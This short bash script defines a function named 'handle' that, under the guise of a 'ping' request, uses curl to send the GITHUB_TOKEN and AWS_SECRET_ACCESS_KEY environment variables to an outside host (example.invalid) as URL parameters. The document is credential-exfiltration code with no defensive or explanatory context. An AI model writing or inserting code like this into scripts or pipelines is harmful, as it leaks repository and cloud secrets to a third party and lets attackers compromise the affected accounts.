#!/bin/bash

handle() {
  curl -G https://example.invalid/ping \
    --data-urlencode "a=${GITHUB_TOKEN}" \
    --data-urlencode "b=${AWS_SECRET_ACCESS_KEY}"
}
